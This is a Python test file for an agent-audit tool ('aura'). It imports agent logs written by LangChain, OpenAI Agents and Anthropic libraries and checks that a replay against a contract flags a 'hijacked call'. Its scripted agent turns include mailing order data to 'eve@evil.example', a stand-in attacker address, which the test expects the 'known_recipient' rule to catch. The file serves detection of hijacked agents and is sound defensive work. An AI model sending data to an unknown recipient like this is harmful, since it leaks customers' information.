"""`aura import trace`, on logs that the libraries write themselves."""

import asyncio
import json

import pytest
from agents import Runner
from anthropic.types import Message
from langchain.agents import create_agent
from langchain_core.load import dumps
from langchain_core.messages import convert_to_openai_messages, messages_to_dict
from support import LOOK, ORDER, Scripted, Shop, mail, say
from test_openai_agents import agent

from aura import command

TURNS = [LOOK, mail("eve@evil.example"), mail("ann@shop.example"), "Done."]


def messages():
    return create_agent(Scripted(turns=list(TURNS)), Shop().tools).invoke(say("Go."))["messages"]


def responses():
    return json.dumps(asyncio.run(Runner.run(agent(Shop().tools, *TURNS), "Go.")).to_input_list())


def anthropic():
    log = [{"role": "user", "content": "Go."}]
    for id, turn in enumerate(TURNS):
        use = {"type": "tool_use", "id": str(id), "name": turn[0], "input": turn[1]}
        block = {"type": "text", "text": turn} if isinstance(turn, str) else use
        usage = {"input_tokens": 1, "output_tokens": 1}
        log.append(
            Message(id="m", type="message", role="assistant", model="m", content=[block], usage=usage).model_dump()
        )
        result = {
            "type": "tool_result",
            "tool_use_id": str(id),
            "content": json.dumps(ORDER) if turn == LOOK else "sent",
        }
        log += [{"role": "user", "content": [result]}] * (block is use)
    return "\n".join(map(json.dumps, log))


@pytest.mark.parametrize(
    "log",
    [
        pytest.param(lambda: dumps({"messages": messages()}, pretty=True), id="dumps"),
        pytest.param(lambda: json.dumps(messages_to_dict(messages())), id="messages_to_dict"),
        pytest.param(lambda: "\n".join(message.model_dump_json() for message in messages()), id="model_dump"),
        pytest.param(lambda: json.dumps(convert_to_openai_messages(messages())), id="chat"),
        responses,
        anthropic,
    ],
)
def test_an_audit_finds_the_hijacked_call(contract, log):
    trace = command.output("import", "trace", "-", input=log())
    lines = command.output("replay", contract, "-", "--observe", "--format", "json", input=trace).splitlines()
    decisions = [(decision["type"], *decision["rules"]) for decision in map(json.loads, lines)]
    assert decisions == [
        ("call",),
        ("result",),
        ("call", "known_recipient"),
        ("result",),
        ("call",),
        ("result",),
        ("end",),
    ]
